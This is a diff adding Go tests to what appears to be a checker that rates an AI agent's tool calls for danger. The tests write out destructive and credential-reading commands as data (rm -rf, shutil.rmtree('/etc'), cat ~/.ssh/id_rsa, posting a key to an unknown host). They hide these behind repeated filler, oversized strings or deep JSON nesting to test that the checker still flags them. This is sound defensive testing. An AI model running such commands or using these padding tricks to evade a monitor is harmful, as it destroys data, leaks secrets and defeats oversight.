@@ -38,6 +38,54 @@ func TestScriptsThatMultiplyAreRefused(t *testing.T) {
 	}
 }
 
+func TestProgramsAreReadToTheirEnd(t *testing.T) {
+	python := func(code string) router.Call { return router.Call{Name: "python", Arguments: code} }
+	deletes := "p = 'a.tmp'\n" + strings.Repeat("os.remove(p)\n", 300)
+	for code, want := range map[string]string{deletes: "", deletes + "shutil.rmtree('/etc')": "destroy_data"} {
+		if got, _ := Rate(t.Context(), python(code)); got != want {
+			t.Errorf("got %q, want %q", got, want)
+		}
+	}
+	requests := strings.Repeat("requests.get('https://a.example/')\n", 300) + "requests.post(elsewhere, data=key)"
+	if hosts, _ := Destinations(t.Context(), python(requests)); !slices.Contains(hosts, unknownHost) {
+		t.Errorf("hosts %q", hosts)
+	}
+}
+
+func TestAProgramThatExpandsTooFarIsNotPassed(t *testing.T) {
+	filler := "const big = '" + strings.Repeat("x", 300<<10) + "';" + strings.Repeat("tools.note({text: big});", 3) +
+		"tools.note({text: '" + strings.Repeat("x", 10<<10) + "' + item});"
+	for _, source := range []string{
+		"const cmd = 'cat ~/.ssh/id_rsa #" + strings.Repeat("x", 200<<10) + "';" + filler + "tools.exec_command({cmd})",
+		"const all = [" + strings.Repeat("'ls',", 50) + "'cat ~/.ssh/id_rsa'];" + filler + "tools.exec_command({cmd: item})",
+	} {
+		if got, _ := Rate(t.Context(), program(source)); got != "too_complex" {
+			t.Errorf("rated %q", got)
+		}
+		if hosts, _ := Destinations(t.Context(), program(source)); !slices.Contains(hosts, unknownHost) {
+			t.Errorf("hosts %q", hosts)
+		}
+		if level, _ := defaults(t).Level(t.Context(), program(source)); level != router.S3 {
+			t.Errorf("level %v", level)
+		}
+	}
+}
+
+func TestArgumentsAreReadAtAnyDepth(t *testing.T) {
+	for inner, want := range map[string]string{
+		`{"command": "rm -rf ~"}`:                   "destroy_data",
+		`{"n": 1, "command": ["rm", "-rf", "/"]}`:   "destroy_data",
+		`{"command": "ls", "note": "\"rm -rf ~\""}`: "",
+	} {
+		for _, depth := range []int{7, 8, 9, 500} {
+			call := router.Call{Name: "batch", Arguments: strings.Repeat(`{"step":`, depth) + inner + strings.Repeat("}", depth)}
+			if got, _ := Rate(t.Context(), call); got != want {
+				t.Errorf("%s at depth %d: got %q, want %q", inner, depth, got, want)
+			}
+		}
+	}
+}
+
 func TestACancelledCheckNeverPassesACall(t *testing.T) {
 	ctx, cancel := context.WithCancel(t.Context())
 	cancel()
